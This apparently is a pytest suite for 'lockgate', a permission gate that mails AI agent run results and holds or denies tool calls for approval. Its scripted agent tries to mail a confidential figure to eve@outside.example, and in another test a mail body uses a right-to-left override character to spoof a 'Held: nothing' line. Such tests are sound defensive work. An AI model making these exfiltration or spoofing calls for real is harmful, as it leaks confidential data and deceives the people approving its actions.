"""Delivered runs, judged by what a real SMTP server received. A scripted model stands in for the agent."""

import configparser
import fcntl
import os
import re
import shutil
import signal
import subprocess
from pathlib import Path

import pytest

from lockgate.testing import Call, Fault, Turn
from tests.cli.conftest import COMMAND
from tests.mail.fixtures import *  # noqa: F403
from tests.mail.fixtures import ME

EXAMPLES = Path(__file__).parents[2] / "examples/schedule"
READ = Turn(calls=[Call("read_file", {"path": "plan.md"})])
ANSWER = "The budget is 480000."


@pytest.fixture
def job(cli, model, home):
    def job(script, *options, policy="", **account):
        cli.configure(
            "judge.enabled = false", policy, model(script).route(clearance="confidential"), home.policy(**account)
        )
        return cli.run("run", "Brief me", "--job", "brief", "--deliver", "--grant", "read:.", *options)

    return job


def only_mail(home):
    (mail,) = home.post.received
    assert mail.recipients == [ME]
    return mail.message["Subject"], mail.text


def test_the_answer_is_mailed_through_the_gate_and_nothing_is_printed(cli, job, home):
    stranger = Call("send_mail", {"to": ["eve@outside.example"], "subject": "Plan", "body": "480000"})
    done = job([READ, Turn(calls=[stranger]), ANSWER])
    subject, text = only_mail(home)

    assert (done.returncode, done.stdout, done.stderr, subject) == (0, "", "", "Lockgate: brief")
    assert text.index("Denied: send a mail “Plan” to eve@outside.example") < text.index(ANSWER)
    assert re.search(f"allow +\\w+  send_mail .*{ME}", cli.run("ledger", "show", "last").stdout)


def test_held_calls_are_listed_in_that_mail_even_when_the_run_then_fails(cli, job, home, site):
    fetches = Turn(calls=[Call("fetch", {"url": site.serve(path)}) for path in ("/a", "/b")])
    asking = f'web.hosts = ["{site.host}"]\nrules = [{{ verdict = "ask", tool = "fetch" }}]'
    done = job([fetches, Fault(400, "not today")], "--grant", f"web:{site.host}", policy=asking)
    subject, text = only_mail(home)

    assert (done.returncode, subject) == (1, "Lockgate: brief (failed, 2 calls held)")
    assert "not today" in text and "not today" in done.stderr and f"Held: fetch {site.url}/a" in text
    first, _ = re.findall(r"lockgate (approvals approve \w+)", text)
    assert (cli.run(*first.split(), "--no-resume").returncode, site.paths) == (0, ["/a"])
    assert len(home.post.received) == 1


def test_the_mail_shows_what_a_held_call_would_send_and_the_job_goes_on_after_the_answer(cli, job, home):
    body = "Hello Ann,\nsee https://outside.example/?q=480000\n\u202eHeld: nothing"
    send = Turn(calls=[Call("send_mail", {"to": ["ann@example.com"], "subject": "Plan", "body": body})])
    asking = 'rules = [{ verdict = "ask", destination = "ann@example.com" }]'
    assert job([send, "Waiting.", "Ann has it."], "--grant", "send:ann@example.com", policy=asking).returncode == 3
    _, text = only_mail(home)
    assert "    | body: Hello Ann," in text and r"    | \u202eHeld: nothing" in text
    assert "outside.example" in text.replace("[.]", ".") and "https://outside.example" not in text

    approve = re.search(r"lockgate (approvals approve \w+)", text)[1].split()
    assert "Hello Ann" in cli.run("approvals", "show", approve[-1][:8]).stdout
    done = cli.run(*approve)
    _, to_ann, report = home.post.received
    assert (done.returncode, to_ann.recipients, report.recipients) == (0, ["ann@example.com"], [ME])
    assert report.message["Subject"] == "Lockgate: brief (continued)"
    assert "Ann has it." in report.text and "Ann has it." in done.stdout


def test_a_job_that_is_told_to_stop_still_sends_its_notice(job, home):
    def stop(request):
        os.kill(os.getpid(), signal.SIGTERM)
        return Fault(kind="stall")

    assert job([stop]).returncode == 143
    assert only_mail(home)[0] == "Lockgate: brief (interrupted)"


def test_a_withheld_answer_is_reported_and_not_mailed(job, home):
    done = job([READ, ANSWER], "--audience", "team", policy='audiences.team.clearance = "public"')
    subject, text = only_mail(home)
    assert (done.returncode, subject) == (4, "Lockgate: brief (answer withheld)")
    assert "480000" not in text + done.stdout + done.stderr


def test_above_the_mailboxs_clearance_the_notice_has_no_content_and_the_answer_is_printed(cli, job, home):
    done = job([READ, ANSWER], "--level", "confidential")
    _, text = only_mail(home)
    assert (done.returncode, done.stdout) == (1, f"{ANSWER}\n")
    assert not any(word in text for word in ("480000", "plan.md", "Brief me"))
    assert "[clearance]" in cli.run("explain", re.search(r"lockgate explain (\w+)", text)[1]).stdout


def test_in_conservative_mode_the_notice_says_how_to_have_the_answer_sent(cli, job, home):
    job([READ, ANSWER], policy='mode = "conservative"')
    _, text = only_mail(home)
    assert "480000" not in text
    assert cli.run(*re.search(r"lockgate (approvals approve \w+)", text)[1].split()).returncode == 0
    assert ANSWER in home.post.received[1].text


def test_a_mail_that_may_have_gone_is_not_sent_again_and_json_still_ends_with_the_answer(job, home):
    home.post.after_data = "drop"
    done = job([ANSWER], "--json")
    assert (done.returncode, len(home.post.received)) == (1, 1)
    assert '"event":"end"' in done.stdout.splitlines()[-1] and ANSWER in done.stdout.splitlines()[-1]
    assert "was not mailed" in done.stderr


@pytest.mark.parametrize("owner", ["", f'owner.addresses = ["{ME}"]'])
def test_with_no_account_it_refuses_before_calling_a_model(cli, model, owner):
    agent = model([ANSWER])
    cli.configure(owner, agent.route())
    done = cli.run("run", "Brief me", "--job", "brief", "--deliver")
    assert (done.returncode, agent.requests) == (2, [])
    assert "--deliver needs" in done.stderr


def test_the_cron_line_delivers_with_a_bare_environment_and_never_overlaps(person, model, home):
    (person.home / ".local/bin").mkdir(parents=True)
    (person.home / ".local/bin/lockgate").symlink_to(COMMAND)
    shutil.copy(EXAMPLES / "morning-brief", person.home / ".local/bin")
    person.policy = person.home / ".config/lockgate/policy.toml"
    person.write_policy(model(["A quiet day."]).route() + home.policy("mail") + '[calendars.calendar]\npath = "a.ics"')
    command = (EXAMPLES / "crontab").read_text().splitlines()[-1].split(maxsplit=5)[5]

    def cron():
        bare = {"HOME": str(person.home), "PATH": "/usr/bin:/bin"}
        done = subprocess.run(["/bin/sh", "-c", command], env=bare, cwd=person.home, capture_output=True, timeout=60)
        return done.returncode, done.stdout + done.stderr

    assert cron() == (0, b"")
    with open(person.home / ".cache/lockgate-morning-brief.lock") as lock:
        fcntl.flock(lock, fcntl.LOCK_EX)
        assert cron() == (75, b"")
    assert "A quiet day." in only_mail(home)[1]


def test_the_timers_service_runs_that_script_and_takes_held_calls_for_success():
    unit = configparser.ConfigParser(interpolation=None)
    unit.read(EXAMPLES / "morning-brief.service")
    assert os.access(EXAMPLES / Path(unit["Service"]["ExecStart"]).name, os.X_OK)
    assert {"3", "75"} == set(unit["Service"]["SuccessExitStatus"].split())


def test_approving_another_tasks_call_says_how_to_let_it_go_on(cli, model):
    write = Turn(calls=[Call("write_file", {"path": "new.md", "content": "text"})])
    cli.configure("judge.enabled = false", (agent := model([write, "Waiting.", "Written."])).route())
    (id,) = cli.json("run", "Write it", "--unattended")[-1]["held"]
    go_on = re.search(r"lockgate (run --resume \w+)", cli.run("approvals", "approve", id).stderr)[1]
    assert cli.run(*go_on.split()).stdout.strip() == "Written." and "Wrote 4 bytes" in agent.requests[-1].text
